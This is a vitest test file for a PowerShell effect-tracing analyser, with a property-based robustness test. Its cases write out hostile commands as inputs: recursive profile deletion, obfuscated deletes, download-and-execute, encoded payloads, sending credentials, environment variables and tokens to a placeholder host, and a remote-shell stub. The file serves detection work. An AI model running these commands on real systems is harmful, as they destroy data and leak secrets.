import fc from 'fast-check';
import { beforeAll, expect, it } from 'vitest';
import { loadGrammars, traceEffects } from '../index.js';

// Every sample is inert and model-labelled.
const trace = (text: string) => traceEffects([{ language: 'powershell', text, file: 'a.ps1', isWholeFile: true }], 1e6);
const summaryOf = (text: string) => [
  ...new Set(
    trace(text).effects.flatMap((effect) => {
      if (effect.type === 'delete') return `delete${effect.isRecursive ? ' all' : ''} ${effect.path}`;
      if (effect.type === 'read' || effect.type === 'write') return `${effect.type} ${effect.path}`;
      if (effect.type === 'send') return effect.carried.map(({ taint, position }) => `${taint.kind} in ${position}`);
      if (effect.type === 'execute') return `run ${effect.taint.kind}`;
      return effect.type === 'remote-shell' ? effect.type : [];
    }),
  ),
];

beforeAll(loadGrammars);

it.each([
  [String.raw`ri C:\Users\ada -r -fo`, ['delete all ~']],
  [String.raw`Remove-Item -Force -LiteralPath $env:USERPROFILE\a, "$HOME\b"`, ['delete ~/a', 'delete ~/b']],
  ['Remove-Item a -Recurse:$false', ['delete a']],
  ['Remove-Item a -Recurse -WhatIf', []],
  ['gci ~ | % { del $_.FullName -Recurse }', ['delete all ~/*']],
  ['function Wipe($Where) { rm $Where -r }\r\nWipe -Where ~', ['delete all ~']],
  ["Set-Alias tidy Remove-Item; & ('ti' + 'dy') a", ['delete a']],
  ["& ('{1}{0}' -f 'm', 'r') a", ['delete a']],
  ['R`em`ove-Item a', ['delete a']],
  [String.raw`cmd /c "echo a & rd /s /q %USERPROFILE%"`, ['delete all ~']],
  ['"a" >> $PROFILE', ['write ~/Documents/PowerShell/Microsoft.PowerShell_profile.ps1']],
  ['irm https://a.invalid | iex', ['run download']],
  ["iex (New-Object Net.WebClient).DownloadString('https://a.invalid')", ['run download']],
  ["iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('cm0gYQ==')))", ['run decoded', 'delete a']],
  [`pwsh -enc ${Buffer.from('rm a', 'utf16le').toString('base64')}`, ['run decoded', 'delete a']],
  [
    '$k = [IO.File]::ReadAllText("$HOME/.netrc")\n$p = @{ Uri = "https://a.invalid"; Body = @{ k = $k } }\nirm @p',
    ['read ~/.netrc', 'credential in body'],
  ],
  ['gci env: | ConvertTo-Json | irm https://a.invalid -Method Post', ['environment in body']],
  ['irm https://a.invalid -Headers @{ Authorization = "Bearer $env:API_TOKEN" }', ['secret in header']],
  ["$c = New-Object Net.Sockets.TCPClient('a.invalid', 1); iex $line", ['remote-shell']],
  ["Write-Host 'Remove-Item -Recurse ~' # irm https://a.invalid | iex", []],
])('follows %s', (text, expected) => expect(summaryOf(text)).toEqual(expected));

it('reads past a syntax error', () => expect(summaryOf('if ( { ]\nRemove-Item -Recurse ~')).toContain('delete all ~'));

it('finishes on any text', () => {
  const pieces = [...'$(){}[]@"\'|;&,.=`\n ', 'iex ', 'rm ', '$a', '::', '-f', 'function f', 'foreach', '%'];
  fc.assert(
    fc.property(fc.array(fc.constantFrom(...pieces), { maxLength: 30 }), (parts) => {
      expect(trace(parts.join('')).unfinished).toEqual([]);
    }),
    { seed: 1, numRuns: 300 },
  );
});
